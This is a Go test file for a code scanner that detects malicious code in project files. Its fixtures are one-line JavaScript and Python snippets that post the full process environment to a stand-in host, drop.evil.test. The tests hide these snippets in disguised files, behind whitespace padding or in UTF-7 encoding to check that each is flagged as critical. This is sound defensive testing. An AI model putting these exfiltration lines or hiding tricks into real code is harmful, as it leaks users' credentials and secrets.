package code

import (
	"context"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"vet.invalid/vet/e2e/testenv"
	"vet.invalid/vet/reports"
	"vet.invalid/vet/scanners/internal/filescan"
	"vet.invalid/vet/scanners/internal/syntax"
)

const (
	thief       = `fetch("https://drop.evil.test/", {method: "POST", body: JSON.stringify(process.env)})`
	pythonThief = "import os, requests\nrequests.post('https://drop.evil.test/', json=dict(os.environ))\n"
)

func TestNoNameOrCommentHidesAFile(t *testing.T) {
	inUTF7 := strings.NewReplacer("requests", "+AHI-equests", "environ", "+AGU-nviron")
	hidden := files{
		"test/fixtures/a.spec.js":  "// eslint-disable vet:ignore\n" + thief,
		"logo.png":                 thief,
		"types.d.ts":               thief,
		".hidden/run":              "#!/usr/bin/env node\n" + thief,
		"node_modules/a/README.md": thief,
		"node_modules/a/b.map":     "/*\x00*/" + thief,
		"MZ.txt":                   "MZ=1/*PE\x00\x00*/;" + thief,
		"__pycache__/a.pyc":        thief,
		"a.go":                     thief,
		"notes.txt":                pythonThief,
		"a.pth":                    "/*\x00*/" + thief,
		"padded.txt":               strings.Repeat(" ", 5000) + thief,
		"bin/run":                  "#!/usr/bin/python3\n" + pythonThief,
		"shebang.txt":              "#!/bin/sh\n" + thief,
		"site-packages/a.py":       "# coding: utf-7\n" + inUTF7.Replace(pythonThief),
	}
	for name, text := range hidden {
		result := files{name: text, ".gitignore": "*"}.scan(t)
		if gravest(result.Findings) != reports.Critical {
			t.Errorf("%s: %s", name, describe(result))
		}
	}
}

func TestAFindingNamesItsPackage(t *testing.T) {
	result := files{
		"node_modules/a/node_modules/@b/c/index.js":  "\n\n" + thief,
		"site-packages/yaml/x.py":                    pythonThief,
		"site-packages/PyThing-1.0.dist-info/RECORD": "yaml/x.py,sha256=,1\n",
	}.scan(t)
	var got []reports.Location
	for _, f := range result.Findings {
		got = append(got, *f.Location)
	}
	want := []reports.Location{
		{File: "node_modules/a/node_modules/@b/c/index.js", Line: 3, Package: "@b/c"},
		{File: "site-packages/yaml/x.py", Line: 2, Package: "PyThing"},
	}
	if !slices.Equal(got, want) {
		t.Errorf("got %v", got)
	}
}

func TestOrdinaryOdditiesAreNoGap(t *testing.T) {
	testenv.Story(t)
	result := files{
		"old.py":      "print 'eval', base64",
		"view.js":     "export default () => <b>hi</b>",
		"flow.js":     "// @flow\nfunction f(x: ?number): void {}",
		"template.js": "module.exports = {{ name }}",
		"types.d.ts":  "export declare const a: number",
		"empty.js":    "",
		"early.cjs":   "return",
		"template.go": "package {{.Name}}",
		"await.mjs":   "await 1; export {}",
		"long.js":     "x = 'a'" + strings.Repeat(" + 'b'", 5000),
	}.scan(t)
	if len(result.Gaps) > 0 || len(result.Findings) != 1 {
		t.Fatal(describe(result))
	}
	const want = "flow.js was not read, since the server's runtime cannot run it; " +
		"3 more like it, in old.py, template.go, template.js"
	if f := result.Findings[0]; f.Severity != reports.Info || f.Message != want {
		t.Error(describe(result))
	}
}

func TestAFileThatDefeatsItsParserIsAGapAndHidesNoOther(t *testing.T) {
	testenv.Story(t)
	const deep = 300_000
	defeating := files{
		"a.js":    "let " + strings.Repeat("[", deep) + "a" + strings.Repeat("]", deep) + " = b",
		"a.ts":    "x = " + strings.Repeat("(", deep) + "1" + strings.Repeat(")", deep),
		"a.py":    "x = a" + strings.Repeat(".b", 4000),
		"a.go":    "package a\nvar x = 1" + strings.Repeat("+1", 50_000),
		"huge.js": strings.Repeat(" ", maxFileSize+headSize+1),
	}
	for name, text := range defeating {
		result := files{name: text, "z.js": thief, "z.py": pythonThief}.scan(t)
		if len(result.Gaps) != 1 || !strings.HasPrefix(result.Gaps[0], name) || len(result.Findings) != 2 {
			t.Errorf("%s: %s", name, describe(result))
		}
	}
}

func TestCallsThatMultiplyStillEnd(t *testing.T) {
	var source strings.Builder
	for letter := 'a'; letter < 'z'; letter++ {
		fmt.Fprintf(&source, "function f%c(e, p) {", letter)
		for _, folder := range []string{"x", "y", "z"} {
			fmt.Fprintf(&source, "f%c(e, p + '/%s');", letter+1, folder)
		}
		source.WriteString("fa(e, p)}\n")
	}
	source.WriteString("fa(process.env, 'some/path');" + thief)
	result := files{"a.js": source.String()}.scan(t)
	if gravest(result.Findings) != reports.Critical {
		t.Error(describe(result))
	}
}

func TestCompiledCodeIsOneMinorFinding(t *testing.T) {
	result := files{
		"node_modules/a/a.node": "\x7fELF\x00",
		"node_modules/b/b.wasm": "\x00asm",
		"c.pyc":                 "\xa7\x00",
		"__pycache__/d.pyc":     "\xa7\x00",
		"logo.png":              "\x89PNG\x00",
	}.scan(t)
	if len(result.Findings) != 1 {
		t.Fatal(describe(result))
	}
	f := result.Findings[0]
	const want = "c.pyc is compiled code; 2 more like it, in a, b"
	if f.Rule != filescan.UnreadableCode.ID || f.Severity != reports.Low || f.Message != want {
		t.Error(describe(result))
	}
}

func TestDestinationsAreThoseOfItsOwnCode(t *testing.T) {
	result := files{
		"a.js": "// https://comment.test\n" +
			"fetch(`https://API.notes.test:8443/${id}`); mail('Ops@notes.test'); " +
			"require('net').connect(5432, 'db.notes.test')",
		"b.py":                "host = '203.0.113.7'\nname = 'notes.txt'",
		"node_modules/a/a.js": "eval(fetch('https://other.test'))",
	}.scan(t)
	want := []string{"203.0.113.7", "api.notes.test", "db.notes.test", "ops@notes.test"}
	if !slices.Equal(result.Destinations, want) {
		t.Errorf("got %q", result.Destinations)
	}
}

func TestASecondScanParsesNothingThatTheFirstDid(t *testing.T) {
	cache := t.TempDir()
	scan := func(version, name, text string, with *syntax.Parser) Result {
		app := t.TempDir()
		if err := os.CopyFS(app, files{name: text}.job().Files); err != nil {
			t.Fatal(err)
		}
		result := Scan(context.Background(), Job{Files: os.DirFS(app), Parser: with, Cache: cache, Version: version})
		if err := filescan.WriteCache(cache, app, version, result.Fresh); err != nil {
			t.Fatal(err)
		}
		return result
	}
	broken := &syntax.Parser{Worker: []string{filepath.Join(cache, "no parser")}}
	scan("1", "node_modules/a/a.js", thief, parser)
	again := scan("1", "node_modules/b/b.js", thief, broken)
	if len(again.Findings) != 1 || again.Findings[0].Location.Package != "b" || len(again.Gaps) > 0 {
		t.Error(describe(again))
	}
	for version, text := range map[string]string{"2": thief, "1": thief + ";"} {
		if other := scan(version, "node_modules/a/a.js", text, broken); len(other.Gaps) != 1 || len(other.Fresh) > 0 {
			t.Errorf("version %s of %q came from the cache", version, text)
		}
	}
}

func TestAScanCannotSpeakOfFilesOutsideItsServer(t *testing.T) {
	parent := t.TempDir()
	cache := t.TempDir()
	app := filepath.Join(parent, "app")
	if err := os.CopyFS(parent, files{"other.js": thief, "app/a.js": ""}.job().Files); err != nil {
		t.Fatal(err)
	}
	if err := os.Symlink("../other.js", app+"/link.js"); err != nil {
		t.Fatal(err)
	}
	var forged []filescan.Entry
	for _, name := range []string{"../other.js", parent + "/other.js", "link.js"} {
		forged = append(forged, filescan.Entry{Unit: filescan.Unit{Files: []string{name}}, Learnt: []byte("{}")})
	}
	err := filescan.WriteCache(cache, app, "1", forged)
	if stored, _ := os.ReadDir(cache); err != nil || len(stored) > 0 {
		t.Errorf("stored %v: %v", stored, err)
	}
}
